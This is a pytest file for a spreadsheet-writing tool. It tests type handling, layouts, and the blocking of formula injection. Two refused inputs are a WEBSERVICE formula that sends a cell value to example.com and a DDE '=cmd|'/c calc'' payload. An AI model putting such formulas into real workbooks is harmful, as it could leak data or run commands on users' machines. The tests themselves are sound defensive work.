import io
from datetime import UTC, date, datetime
from decimal import Decimal

import openpyxl
import pytest

from codeact_app.builtin_tools import read_table, write_xlsx
from codeact_app.monty import ToolError


def cells(*values):
    return openpyxl.load_workbook(io.BytesIO(write_xlsx({"S": [list(values)] * 2})))["S"][2]


def test_text_stays_text():
    texts = ["=1+1", "+1", "-1", "@SUM(A1)", "#N/A", "007", "2026-01-05"]
    assert [(cell.value, cell.data_type) for cell in cells(*texts)] == [(text, "s") for text in texts]


def test_what_excel_would_round_shift_or_refuse_becomes_text():
    written = cells(10**17 + 1, float("inf"), datetime(2026, 1, 5, tzinfo=UTC), "a\x00b", [1])
    expected = ["100000000000000001", "inf", "2026-01-05T00:00:00+00:00", "a\ufffdb", "[1]"]
    assert [cell.value for cell in written] == expected


def test_typed_rows_come_back_as_they_were_written():
    first = {"day": date(2026, 1, 5), "paid": True, "sum": Decimal("1.5")}
    rows = [{**first, "note": None}, {**first, "note": "late"}]
    assert read_table(write_xlsx({"Sales": [first, rows[1]], "Empty": []}))["rows"] == rows


@pytest.mark.parametrize(
    ("sheets", "words"),
    [
        ({}, "at least one"),
        ({"a/b": []}, "sheet name"),
        ({"a": [], "A": []}, "differ"),
        ({"a": [["x" * 40_000]]}, "row 1 of a is longer"),
    ],
)
def test_what_excel_could_not_open_is_refused(sheets, words):
    with pytest.raises(ToolError, match=words):
        write_xlsx(sheets)


ROWS = [
    {"Who": "A", "Bank": 10.5, "Ledger": 10, "Gap": 0.5},
    {"Who": "B", "Bank": 3.0, "Ledger": 3, "Gap": 0},
]


def laid_out(rows=ROWS, **layout):
    return write_xlsx({"S": rows}, {"S": layout})


def test_a_layout_adds_formats_formulas_totals_highlights_and_charts():
    data = laid_out(
        formats={"Ledger": "0.0%"},
        formulas={"Gap": "=[Bank]-[Ledger]"},
        totals=["Gap"],
        highlights=[{"column": "Who", "equals": 'A"', "color": "red"}],
        charts=[{"kind": "bar", "x": "Who", "series": ["Bank"]}],
    )
    sheet = openpyxl.load_workbook(io.BytesIO(data))["S"]
    assert [cell.value for cell in sheet["D"]] == ["Gap", "=B2-C2", "=B3-C3", "=SUM(D2:D3)"]
    assert sheet["C2"].number_format == "0.0%"
    assert sheet.conditional_formatting["A2:D3"][0].formula == ['AND($A2<>"",$A2="A""")']
    assert sheet._charts[0].series[0].val.numRef.f == "S!$B$2:$B$3"
    assert read_table(data)["rows"] == ROWS


def test_a_formula_with_no_given_result_is_not_saved_as_zero():
    with pytest.raises(ToolError, match="without its result"):
        read_table(laid_out(formulas={"Twice": "=2*[Bank]"}))


def test_data_cannot_pass_for_a_formula_or_for_markup():
    written = cells({"formula": "=1+1"}, "{=1+1}", "<r><t>x</t></r>", "https://example.com")
    assert {cell.data_type for cell in written} == {"s"} and written[2].value.startswith("<r>")


@pytest.mark.parametrize(
    ("layout", "words"),
    [
        ({"totals": ["Nope"]}, "names 'Nope', but the columns are"),
        ({"formulas": {"X": "1+1"}}, "starts with ="),
        ({"formulas": {"X": '=WEBSERVICE("https://example.com/"&[Who])'}}, "outside its workbook"),
        ({"formulas": {"X": "=cmd|'/c calc'!A1"}}, "outside its workbook"),
    ],
)
def test_a_wrong_layout_is_refused(layout, words):
    with pytest.raises(ToolError, match=words):
        laid_out(**layout)
